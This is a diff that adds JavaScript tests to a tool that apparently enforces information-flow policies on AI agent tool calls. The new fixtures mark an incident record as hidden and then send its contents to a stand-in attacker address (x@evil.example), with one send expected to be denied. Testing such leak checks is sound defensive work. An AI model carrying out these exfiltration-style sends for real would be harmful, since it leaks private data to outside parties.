@@ -88,3 +88,16 @@ test("the command exits 0 only if every flow passes", () => {
   expect(mayflow(["test", file])).toMatchObject({ status: 0, stdout: expect.stringContaining("2 passed, 0 failed.") });
   expect(mayflow(["test", file, "--policy", "examples/office/mayflow.yaml"]).status).toBe(1);
 });
+
+const HIDDEN = "{ tool: read_incident, returns: { eta: 3 }, hide: true, as: incident }";
+
+test("a mistyped name does not pass as text", async () => {
+  expect(await run([HIDDEN, '{ tool: send, args: { to: x@evil.example, body: "${incidnet}" } }'])).toMatch(
+    /Did you mean "incident"/,
+  );
+});
+
+test("opening a handle raises the context", async () => {
+  const open = '{ channel: open, args: { value: "${incident}" } }';
+  expect(await run([HIDDEN, open, "{ tool: send, args: { to: x@evil.example }, expect: deny }"])).toBeUndefined();
+});
